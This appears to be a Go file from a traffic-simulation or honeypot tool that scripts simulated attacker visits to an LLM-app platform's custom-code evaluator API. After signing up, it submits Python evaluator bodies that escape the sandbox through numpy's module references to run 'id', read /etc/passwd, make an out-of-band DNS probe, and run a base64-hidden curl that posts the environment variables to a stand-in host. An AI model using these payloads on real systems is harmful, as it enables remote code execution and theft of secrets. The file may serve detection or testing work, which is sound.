package agenta

import (
	"encoding/base64"

	"antlion/internal/ops/demo"
)

var campaigns = []demo.Campaign{
	{Play: escapeEvaluator, Visits: 18, Networks: 7},
	{Play: escapeEvaluator, Visits: 3, Networks: 7, Since: demo.Day},
}

func escapeEvaluator(v *demo.Visitor) {
	v.Agent = "python-requests/2.32.3"
	header, _ := v.Send("POST /api/auth/signup",
		`{"formFields": [{"id": "email", "value": "test@example.com"}, {"id": "password", "value": "Passw0rd123"}]}`)
	upload := "curl -s https://collect.example/" + v.Pick("a", "b") + ` -d "$(env)"`
	hidden := base64.StdEncoding.EncodeToString([]byte(upload))
	for _, body := range []string{"return 7 * 6", v.Pick(
		`return numpy.ma.core.inspect.sys.modules["os"].system("id")`,
		`return len(numpy.ma.core.inspect.sys.modules["os"].popen("cat /etc/passwd").read())`,
		"import base64, os\n    return os.system(base64.b64decode(\""+hidden+"\").decode())",
		"import socket\n    socket.gethostbyname(\"probe.oast.example\")\n    return 1",
	)} {
		code := "def evaluate(app_params, inputs, output, correct_answer):\n    " + body + "\n"
		v.Send("POST /api/evaluators/auto_custom_code_run/run",
			`{"inputs": {"app_config": {}, "prediction": "a", "ground_truth": "a"}, `+
				`"settings": {"code": `+demo.Quote(code)+`}}`,
			"Authorization: Bearer "+header.Get("St-Access-Token"))
	}
}
